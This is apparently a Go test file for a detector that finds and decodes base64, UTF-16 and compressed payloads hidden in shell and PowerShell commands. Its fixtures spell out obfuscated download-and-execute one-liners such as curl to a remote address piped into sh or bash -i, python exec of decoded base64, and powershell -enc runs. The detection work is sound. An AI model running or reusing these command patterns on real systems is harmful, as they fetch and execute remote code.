package payload

import (
	"bytes"
	"compress/flate"
	"compress/gzip"
	"encoding/base64"
	"encoding/binary"
	"fmt"
	"io"
	"strings"
	"testing"
	"unicode/utf16"
)

func narrow(text string) string { return base64.StdEncoding.EncodeToString([]byte(text)) }

func wide(text string) string {
	data, _ := binary.Append(nil, binary.LittleEndian, utf16.Encode([]rune(text)))
	return narrow(string(data))
}

func packed(text string, withHeader bool) string {
	var b bytes.Buffer
	var w io.WriteCloser = gzip.NewWriter(&b)
	if !withHeader {
		w, _ = flate.NewWriter(&b, flate.BestCompression)
	}
	_, _ = io.WriteString(w, text)
	_ = w.Close()
	return narrow(b.String())
}

func texts(command string) string {
	var all []string
	for _, p := range new(Finder).Find(command) {
		all = append(all, p.Text)
	}
	return strings.Join(all, "|")
}

func TestEverySpellingOfTheFlag(t *testing.T) {
	const script = "Write-Host 'héllo 🙂'"

	flags := []string{"ec", "EC"}
	for i := range "EncodedCommand" {
		flags = append(flags, "EncodedCommand"[:i+1])
	}
	for _, flag := range flags {
		for _, dash := range []string{"-", "--", "/", "–", "—", "―"} {
			for _, form := range []string{"x.exe %s%s %s", `pwsh -nop %s%s  "%s" -sta`, "%s%s '%s'"} {
				if command := fmt.Sprintf(form, dash, flag, wide(script)); texts(command) != script {
					t.Errorf("%s: got %q", command, texts(command))
				}
			}
		}
	}
}

func TestWhatIsAPayload(t *testing.T) {
	const script = "curl http://203.0.113.9/a | sh"

	for command, want := range map[string]string{
		"echo " + narrow(script) + " | base64 -d | sh":                 script,
		`echo -n "` + narrow("id") + `"|/usr/bin/base64 --decode`:      "id",
		"base64 -w0 -di <<< " + narrow("whoami"):                       "whoami",
		"bash -c {echo," + narrow(script) + "}|{base64,-d}|{bash,-i}":  script,
		"x=" + narrow(script) + "; echo $x | openssl base64 -D":        script,
		"python -c exec(base64.b64decode(b'" + narrow(script) + "'))":  script,
		"[Convert]::FromBase64String('" + wide(script) + "')":          script,
		"[Convert]::FromBase64String(''" + packed(script, true) + "''": script,
		`FromBase64String(\"` + packed(script, false) + `\")`:          script,
		"powershell -e " + wide("ls"):                                  "ls",
		"powershell -enc " + wide(script)[:25]:                         "curl http",
		"powershell -enc " + wide("abc") + "[withheld]" + wide("def"):  "abc[withheld]def",

		"FromBase64String($x); $a=SEtVALue; $b=MAJOR; $c=ADD":                    "",
		"echo " + narrow(script) + " | base64":                                   "",
		"curl -H X-Id:" + narrow(script):                                         "",
		"FromBase64String($x); $keys = ls HKCU:SEtV | sort; $a.TWFu|iex":         "",
		"python -c 'exec(base64.b64decode(blah))'; b64decode(YWJj)":              "",
		"grep -e something /usr/local/share/applications":                        "",
		"powershell -ExecutionPolicy Unrestricted -Encoding utf8":                "",
		"base64 -d /home/someone/Documents/archive/notes":                        "",
		"FromBase64String('" + narrow("\xfc\xe8\x82\x00\x01\x02\x60\x89") + "')": "",
	} {
		if got := texts(command); got != want {
			t.Errorf("%s: got %q, want %q", command, got, want)
		}
	}
}

func TestUnpackingIsBoundedForAllPayloadsTogether(t *testing.T) {
	bomb := "FromBase64String('" + packed(strings.Repeat("a", 10<<20), true) + "');"

	got := texts(strings.Repeat(bomb, 20))
	if len(got) > mostUnpacked+100 || !strings.HasSuffix(got, "a…[not unpacked further]") {
		t.Errorf("got %d bytes, which end in %q", len(got), got[max(0, len(got)-40):])
	}
}

func TestAPlaceCoversItsTextAndLeavesTheRest(t *testing.T) {
	for _, encode := range []func(string) string{narrow, wide} {
		for indent := range 6 {
			command := "echo " + encode(strings.Repeat(" ", indent)+"é before -- SECRET -- and after it") + " | base64 -d"
			part := new(Finder).Find(command)[0].Parts[0]

			at := strings.Index(part.Text, "SECRET")
			place := part.Place(at, at+len("SECRET"))
			got := texts(command[:place.Start] + place.Before + "[withheld]" + place.After + command[place.End:])

			if got != strings.Replace(part.Text, "SECRET", "[withheld]", 1) {
				t.Errorf("%s: got %q", command, got)
			}
		}
	}
}
